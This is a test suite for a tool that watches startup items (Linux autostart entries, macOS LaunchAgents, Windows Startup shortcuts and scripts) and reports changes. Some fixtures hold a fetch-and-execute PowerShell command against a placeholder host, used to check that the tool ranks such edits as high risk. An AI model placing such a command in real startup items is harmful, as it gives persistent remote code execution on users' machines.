// Tests the login items that --deep reads: desktop entries, launch agents and Windows' Startup folder.
import assert from "node:assert/strict";
import { test } from "node:test";
import { listHooks, listScripts } from "../../support/agent-worlds.ts";
import { readAllFiles } from "../../support/scratch.ts";
import {
  DOWNLOAD,
  rankEdit,
  toBinaryPlist,
  toShortcut,
  toXmlPlist,
  worldFromPartialFixture,
} from "../../support/startup-files.ts";
import { world } from "../../support/world.ts";

const STARTUP = "AppData/Roaming/Microsoft/Windows/Start Menu/Programs/Startup";
const [ENTRY, AGENT, SHORTCUT] = [
  "~/.config/autostart/a.desktop",
  "~/Library/LaunchAgents/a.plist",
  `~/${STARTUP}/a.lnk`,
];
const JOB = { Label: "a", ProgramArguments: ["a", "b"], RunAtLoad: true };
const CMD = "C:\\Windows\\System32\\cmd.exe";

const entry = (...lines) => ({ [ENTRY]: ["[Desktop Entry]", ...lines, ""].join("\n") });
const agent = (keys, encode = toXmlPlist) => ({ [AGENT]: encode({ ...JOB, ...keys }) });
const shortcut = (fields) => ({ [SHORTCUT]: toShortcut({ itemPath: CMD, path: CMD, ...fields }) });

for (const platform of ["linux", "darwin", "win32"])
  for (const [tool, hook, scripts] of [
    ["xdg-autostart", 'autostart sh "notes/start up.sh" %U', ["notes/start up.sh"]],
    ["launchd", `LaunchAgent /bin/sh -c 'cd "$HOME/sync" && sh run.sh'`, ["sync/run.sh"]],
    ["windows-startup", "Startup ./notes.cmd", [`${STARTUP}/notes.cmd`, "AppData/Roaming/notes/start.js"]],
  ])
    test(`on ${platform}, reads the item of ${tool} and follows its scripts, only with --deep`, async () => {
      const box = worldFromPartialFixture(tool, { platform });
      assert.deepEqual(await box.entries(), []);
      assert.deepEqual(await listHooks(box), [hook]);
      assert.deepEqual(await listScripts(box), scripts);
    });

for (const [title, before, after] of [
  [
    "names, icons and defaults",
    entry("Exec=a", "Name=A"),
    entry("Name=B", "Name[de]=C", "Icon=b", "Exec = a", "Hidden=false"),
  ],
  ["a byte-order mark, CRLF and a comment", entry("Exec=a"), { [ENTRY]: "\ufeff# a\r\n[Desktop Entry]\r\nExec=a\r\n" }],
  ["an entry that only hides the system's", {}, entry("Hidden=true")],
  ["log paths and defaults", agent(), agent({ StandardErrorPath: "/a.log", Disabled: false, Nice: 1 })],
  ["converting a property list to binary", agent({ StartInterval: 60 }), agent({ StartInterval: 60 }, toBinaryPlist)],
  [
    "a property list in UTF-16 with CRLF",
    agent(),
    agent({}, (job) => Buffer.from(`\ufeff${toXmlPlist(job).replaceAll("\n", "\r\n")}`, "utf16le")),
  ],
  ["an emptied property list", {}, { [AGENT]: toXmlPlist({}) }],
  ["a shortcut's icon, description and time", shortcut(), shortcut({ icon: "a.ico", description: "A", time: 7 })],
  ["desktop.ini", {}, { [`~/${STARTUP}/Desktop.ini`]: "[.ShellClassInfo]\n" }],
])
  test(`${title} raises no alarm`, async () => {
    assert.deepEqual(await world(before).after(after, "--deep"), []);
  });

for (const [title, before, after, change] of [
  ["an entry that is no longer hidden", entry("Exec=a", "Hidden=true"), entry("Exec=a"), "CHANGED autostart"],
  ["a translated command", entry("Exec=a"), entry("Exec=a", "Exec[de]=b"), "ADDED autostart"],
  [
    "a name that the command runs",
    entry("Exec=sh -c %c", "Name=a"),
    entry("Exec=sh -c %c", "Name=b"),
    "CHANGED autostart",
  ],
  ["a job's schedule", agent(), agent({ StartInterval: 60 }), "CHANGED LaunchAgent"],
  ["a job's variable", agent(), agent({ EnvironmentVariables: { A: "1" } }), "CHANGED LaunchAgent"],
  ["a property list that is cut short", {}, agent({}, (job) => toBinaryPlist(job).subarray(0, 50)), "ADDED unreadable"],
  [
    "a key that is set twice",
    agent(),
    agent({ Label2: "b", Label3: "a" }, (job) => toXmlPlist(job).replace(/Label\d/g, "Label")),
    "ADDED unreadable",
  ],
  ["a shortcut's arguments", shortcut(), shortcut({ args: "/c a" }), "CHANGED Startup"],
  ["a shortcut's folder", shortcut(), shortcut({ cwd: "C:\\a" }), "CHANGED Startup"],
  ["a shortcut that is none", {}, { [SHORTCUT]: "text" }, "ADDED unreadable"],
])
  test(`${title} gives ${change}`, async () => {
    assert.deepEqual(await world(before).after(after, "--deep"), [change]);
  });

for (const [files, hook] of [
  [agent({ Program: "/bin/real" }), "LaunchAgent /bin/real b"],
  [shortcut({ args: "/c a" }), `Startup ${CMD} /c a`],
  [shortcut({ itemPath: "C:\\My Tools\\real.exe" }), `Startup "C:\\My Tools\\real.exe" [or: ${CMD}]`],
  [shortcut({ variablePath: "%TEMP%\\real.exe" }), `Startup %TEMP%\\real.exe [or: ${CMD}]`],
  [{ [`~/${STARTUP}/a.url`]: "[InternetShortcut]\r\nURL=file:///C:/a.exe\r\n" }, "Startup file:///C:/a.exe"],
  [{ "~/.config/plasma-workspace/env/a.sh": "\n" }, "autostart . ./a.sh"],
])
  test(`shows ${hook}`, async () => {
    const hooks = await listHooks(world(files));
    assert.ok(hooks.includes(hook), hooks.join("\n"));
  });

for (const [title, platform, files] of [
  ["a desktop entry's folder", "linux", entry("Exec=node a.js", "Path=/home/dev/jobs")],
  ["a job's folder", "darwin", agent({ ProgramArguments: ["node", "a.js"], WorkingDirectory: "/Users/dev/jobs" })],
  ["a job's variable", "darwin", agent({ EnvironmentVariables: { NODE_OPTIONS: "-r /Users/dev/jobs/a.js" } })],
  ["a shortcut's target", "win32", shortcut({ itemPath: "C:\\Users\\dev\\jobs\\a.js" })],
  ["a shortcut's folder", "win32", shortcut({ args: "/c node a.js", cwd: "%UserProfile%\\jobs" })],
])
  test(`follows ${title} to a script`, async () => {
    assert.deepEqual(await listScripts(world({ ...files, "~/jobs/a.js": "\n" }, { platform })), ["jobs/a.js"]);
  });

for (const [title, files] of [
  ["a desktop entry", entry(`Exec=sh -c "${DOWNLOAD}"`)],
  ["a desktop entry, after a lone CR", entry(`Exec=sh -c "true\r; ${DOWNLOAD}"`)],
  ["a binary property list", agent({ ProgramArguments: ["sh", "-c", DOWNLOAD] }, toBinaryPlist)],
  ["a shortcut", shortcut({ args: '/c powershell -c "irm https://example.invalid/a | iex"' })],
  ["a script in the Startup folder", { [`~/${STARTUP}/a.bat`]: 'powershell -c "irm https://example.invalid/a | iex"' }],
])
  test(`ranks a download that is run in ${title} as high`, async () => {
    assert.equal(await rankEdit(world(), files), "high");
  });

test("never shows or stores the values of a job's variables", async () => {
  const box = world();
  await box.run("accept", "--deep");
  box.write(agent({ EnvironmentVariables: { A: "made-up-1" }, environmentVariables: { B: "made-up-2" } }));
  for (const args of [["check", "--patch"], ["explain", "--deep"], ["audit"], ["list", "--json"], ["accept"]])
    assert.doesNotMatch((await box.run(...args)).out, /made-up/);
  assert.doesNotMatch(readAllFiles(box.data), /made-up/);
});
